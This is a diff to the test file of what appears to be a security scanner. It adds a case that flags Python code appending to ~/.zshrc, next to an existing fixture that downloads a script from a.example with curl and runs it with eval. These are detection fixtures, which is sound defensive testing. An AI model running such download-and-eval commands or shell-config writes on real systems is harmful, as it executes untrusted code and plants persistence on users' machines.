@@ -129,6 +129,7 @@ test.each([
     { 'a.sh': 'cd /tmp\ncurl -o i https://a.example\neval "$(cat i)"' },
     'remote-exec.saved-flow a.sh:3',
   ],
+  [py('os.open("~/.zshrc", os.O_WRONLY | os.O_APPEND)'), 'configuration.shell a.py:2'],
 ])('finds the flow in %j', async (texts, expected) => {
   expect(await findingsIn(texts)).toEqual([expected]);
 });
